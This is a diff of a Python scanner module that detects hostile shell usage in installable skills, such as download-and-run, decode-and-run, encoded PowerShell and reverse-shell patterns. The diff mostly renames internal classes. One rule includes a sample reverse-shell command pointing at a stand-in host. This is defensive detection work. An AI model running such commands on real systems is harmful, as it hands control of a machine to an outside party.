@@ -3,9 +3,9 @@
 import re
 from collections.abc import Iterator
 
-from skillgap.scan.flow import Use, mentions, statement_at, uses_of
-from skillgap.scan.passage import REACH, Cue, Passage
-from skillgap.scan.rule import Rule, wherever
+from skillgap.scan.flow import mentions, statement_at, uses_of
+from skillgap.scan.rule import Rule, matching
+from skillgap.scan.scanned_text import REACH, ScannedText, WordPattern
 
 _SHELL = r"(?:(?:ba|z|k|da|a|c|tc|fi)?sh|\$\{?shell\}?|\$0|pwsh|powershell|cmd)"
 _INTERPRETER = (
@@ -42,22 +42,26 @@ _CODE_RUNS = re.compile(
 _HANDED_TO_EVAL = re.compile(r"\.then\(\s*(?:eval\b|\(?(\w+)\)? ?=>[\s{]*(?:eval|new function)\(\1)")
 _PRINTS = re.compile(r"""\b(?:echo|printf|cat)\b[^|;\n]{0,30}\Z""")
 
-_DOWNLOAD_COMMAND = Cue(
+_DOWNLOAD_COMMAND = WordPattern(
     "curl wget wget2 iwr irm webrequest restmethod aria2c",
     # `curl | sh` and `curl ... | sh` only name the practice.
     r"""(?:\.exe)?["')]?[ \v]++(?!(?:-\w+ )*(?:\.\.\. ?)?\|)(?=[-\w"'$<{(])""",
 )
 _DOWNLOADS = (
     _DOWNLOAD_COMMAND,
-    Cue("fetch http https xh lynx", r""" (?:-\S* |get ){0,4}["']?https?://"""),
-    Cue("gh", r" (?:api|gist view) "),
-    Cue("nc ncat netcat dig nslookup", r" [-+\w$]"),
-    Cue("urlopen fetch downloadstring downloaddata", r"\("),
-    Cue("requests httpx axios http https uri session", r"(?:\.(?:get|post|open|read|request)|::get)\("),
-    Cue("file", r"""_get_contents\( ?["']http"""),
+    WordPattern("fetch http https xh lynx", r""" (?:-\S* |get ){0,4}["']?https?://"""),
+    WordPattern("gh", r" (?:api|gist view) "),
+    WordPattern("nc ncat netcat dig nslookup", r" [-+\w$]"),
+    WordPattern("urlopen fetch downloadstring downloaddata", r"\("),
+    WordPattern("requests httpx axios http https uri session", r"(?:\.(?:get|post|open|read|request)|::get)\("),
+    WordPattern("file", r"""_get_contents\( ?["']http"""),
 )
-_PIPED_SHELL = Cue("sh bash", r"(?<=\|sh)|(?<=\|\ssh)|(?<=\|bash)|(?<=\|\sbash)")
-_SAVING_DOWNLOADS = (_DOWNLOAD_COMMAND, Cue("urlretrieve downloadfile", r"\("), Cue("certutil bitsadmin", " [-/]"))
+_PIPED_SHELL = WordPattern("sh bash", r"(?<=\|sh)|(?<=\|\ssh)|(?<=\|bash)|(?<=\|\sbash)")
+_SAVING_DOWNLOADS = (
+    _DOWNLOAD_COMMAND,
+    WordPattern("urlretrieve downloadfile", r"\("),
+    WordPattern("certutil bitsadmin", " [-/]"),
+)
 _SAVED_AS = re.compile(
     r"""(?:\s-[a-z]*o|\s--output(?:-document)?|\s-outfile|(?<!2)>|\|\ ?tee)[\s=]*["']?(?!https?:|-)([\w$~./{}:-]+)
         |://[^\s"']*/([\w.-]+)|^(?:urlretrieve|downloadfile)\([^)]*[,\ ]["']?([\w./-]+)["']?\)""",
@@ -72,18 +76,20 @@ _STARTS_A_FILE = re.compile(
 )
 _CHECKSUM = re.compile(r"sha(?:256|512)sum (?:-c|--check)|shasum [^\n]{0,20}(?:-c|--check)|gpg --verify|cosign verify")
 _DECODERS = (
-    Cue("base64 base32 basenc", r"[ \v](?:-\S+ )?(?:-d|--decode)"),
-    Cue("xxd", r" (?:-p )?-r"),
-    Cue("openssl", r" (?:enc|base64|aes)[^\n|]{0,80} -d"),
-    Cue("rev gunzip zcat uudecode", r" ?\|"),
-    Cue("tr", r""" ["']?\[?[an]-z"""),
-    Cue("b64decode b32decode b85decode a85decode decodebytes unhexlify fromhex decompress", r"\("),
-    Cue("atob fromcharcode frombase64string decode64 gzinflate rot13", r"\("),
-    Cue("base64", r"_decode\("),
-    Cue("codecs", r"\.decode\("),
-    Cue("buffer", r"\.from\([^)]*(?:base64|hex)"),
+    WordPattern("base64 base32 basenc", r"[ \v](?:-\S+ )?(?:-d|--decode)"),
+    WordPattern("xxd", r" (?:-p )?-r"),
+    WordPattern("openssl", r" (?:enc|base64|aes)[^\n|]{0,80} -d"),
+    WordPattern("rev gunzip zcat uudecode", r" ?\|"),
+    WordPattern("tr", r""" ["']?\[?[an]-z"""),
+    WordPattern("b64decode b32decode b85decode a85decode decodebytes unhexlify fromhex decompress", r"\("),
+    WordPattern("atob fromcharcode frombase64string decode64 gzinflate rot13", r"\("),
+    WordPattern("base64", r"_decode\("),
+    WordPattern("codecs", r"\.decode\("),
+    WordPattern("buffer", r"\.from\([^)]*(?:base64|hex)"),
 )
-_ENCODED_COMMAND = Cue("powershell pwsh", r"(?:\.exe)? (?:-\w+ (?:\w+ )?){0,5}-e(?:c|n[a-z]*)? [\"']?[a-z0-9+/]{16}")
+_ENCODED_COMMAND = WordPattern(
+    "powershell pwsh", r"(?:\.exe)? (?:-\w+ (?:\w+ )?){0,5}-e(?:c|n[a-z]*)? [\"']?[a-z0-9+/]{16}"
+)
 
 
 def _is_run(use: Use) -> bool:
@@ -105,43 +111,43 @@ def _is_run(use: Use) -> bool:
     return False
 
 
-def _output_is_run(passage: Passage, *sources: Cue) -> Iterator[int]:
-    return (match.start() for match in passage.find(*sources) if any(map(_is_run, uses_of(passage, match.start()))))
+def _output_is_run(scanned: ScannedText, *sources: WordPattern) -> Iterator[int]:
+    return (match.start() for match in scanned.find(*sources) if any(map(_is_run, uses_of(scanned, match.start()))))
 
 
-def _download_piped(passage: Passage) -> Iterator[int]:
-    yield from _output_is_run(passage, *_DOWNLOADS)
+def _download_piped(scanned: ScannedText) -> Iterator[int]:
+    yield from _output_is_run(scanned, *_DOWNLOADS)
     # Padding can put the pipe out of the download's reach, so a very long line is also read from its end.
-    for shell in passage.find(_PIPED_SHELL):
-        start = passage.lower.rfind("\n", 0, shell.start()) + 1
+    for shell in scanned.find(_PIPED_SHELL):
+        start = scanned.lower.rfind("\n", 0, shell.start()) + 1
         if shell.start() - start > REACH:
-            passage.budget.spend((shell.start() - start) // 100)
-            if re.search(r"\b(?:curl|wget)\s", passage.lower[start : shell.start()]):
+            scanned.budget.spend((shell.start() - start) // 100)
+            if re.search(r"\b(?:curl|wget)\s", scanned.lower[start : shell.start()]):
                 yield shell.start()
 
 
-def _decoded_and_run(passage: Passage) -> Iterator[int]:
-    yield from (match.start() for match in passage.find(_ENCODED_COMMAND))
-    for match in passage.find(*_DECODERS):
+def _decoded_and_run(scanned: ScannedText) -> Iterator[int]:
+    yield from (match.start() for match in scanned.find(_ENCODED_COMMAND))
+    for match in scanned.find(*_DECODERS):
         # In `eval "$(echo ... | base64 -d)"` the decoder is not the first word of the substitution.
-        lead = passage.line_before(match.start())
+        lead = scanned.line_before(match.start())
         opened = max(lead.rfind("$("), lead.rfind("<("))
         if opened >= 0 and ")" not in lead[opened:]:
             start = match.start() - len(lead) + opened + 2
-            if _is_run(statement_at(passage, start)):
+            if _is_run(statement_at(scanned, start)):
                 yield start
-    yield from _output_is_run(passage, *_DECODERS)
+    yield from _output_is_run(scanned, *_DECODERS)
 
 
-def _saved_and_run(passage: Passage) -> Iterator[int]:
-    for download in passage.find(*_SAVING_DOWNLOADS):
-        command = re.split("&&|;", statement_at(passage, download.start()).after, maxsplit=1)[0]
+def _saved_and_run(scanned: ScannedText) -> Iterator[int]:
+    for download in scanned.find(*_SAVING_DOWNLOADS):
+        command = re.split("&&|;", statement_at(scanned, download.start()).after, maxsplit=1)[0]
         names = {"".join(groups).rpartition("/")[2] for groups in _SAVED_AS.findall(command)[:8]}
         if any(
-            _STARTS_A_FILE.search(passage.before(place, 120))
-            and not _CHECKSUM.search(passage.lower, download.start(), place)
+            _STARTS_A_FILE.search(scanned.before(place, 120))
+            and not _CHECKSUM.search(scanned.lower, download.start(), place)
             for name in sorted(names - {"", "null"})
-            for place in mentions(passage, name, download.start() + len(command))
+            for place in mentions(scanned, name, download.start() + len(command))
         ):
             yield download.start()
 
@@ -181,14 +187,16 @@ RULES = (
         "This hands the runner to whoever is at the other end. Do not install the skill.",
         sample="nc -e /bin/sh shell.example.com 4444",
         near_miss="nc -z db.example.com 5432",
-        search=wherever(
-            Cue("nc ncat netcat", rf""" (?:[^\n|]{{0,80}} )?(?:-[a-z]*[ec]|--(?:sh-)?exec) ["']?[\w/]*?\b{_SHELL}\b"""),
-            Cue("sh bash zsh", r" -i\b[^\n]{0,60}(?:/dev/(?:tcp|udp)/|\| ?(?:nc|ncat|telnet|openssl) )"),
-            Cue("dev", r"/(?:tcp|udp)/[^\n]{1,80}(?:0[<>]&1|sh (?:-i )?0?<&\d)"),
-            Cue("socat", rf" [^\n]{{0,120}}(?:exec|system):[\"']?[\w/]*?\b{_SHELL}\b"),
-            Cue("socket", r"\b(?s:.{0,400}?)(?:dup2\(\w+\.fileno|pty\.spawn\()"),
-            Cue("fsockopen tcpsocket", r"\b(?s:.{0,200}?)sh -i"),
-            Cue(
+        search=matching(
+            WordPattern(
+                "nc ncat netcat", rf""" (?:[^\n|]{{0,80}} )?(?:-[a-z]*[ec]|--(?:sh-)?exec) ["']?[\w/]*?\b{_SHELL}\b"""
+            ),
+            WordPattern("sh bash zsh", r" -i\b[^\n]{0,60}(?:/dev/(?:tcp|udp)/|\| ?(?:nc|ncat|telnet|openssl) )"),
+            WordPattern("dev", r"/(?:tcp|udp)/[^\n]{1,80}(?:0[<>]&1|sh (?:-i )?0?<&\d)"),
+            WordPattern("socat", rf" [^\n]{{0,120}}(?:exec|system):[\"']?[\w/]*?\b{_SHELL}\b"),
+            WordPattern("socket", r"\b(?s:.{0,400}?)(?:dup2\(\w+\.fileno|pty\.spawn\()"),
+            WordPattern("fsockopen tcpsocket", r"\b(?s:.{0,200}?)sh -i"),
+            WordPattern(
                 "spawn",
                 rf"""\(["'][\w/]*?\b{_SHELL}["'](?s:.{{0,300}}?)\.connect\((?s:.{{0,200}}?)\.pipe\(\w+\.stdin""",
             ),
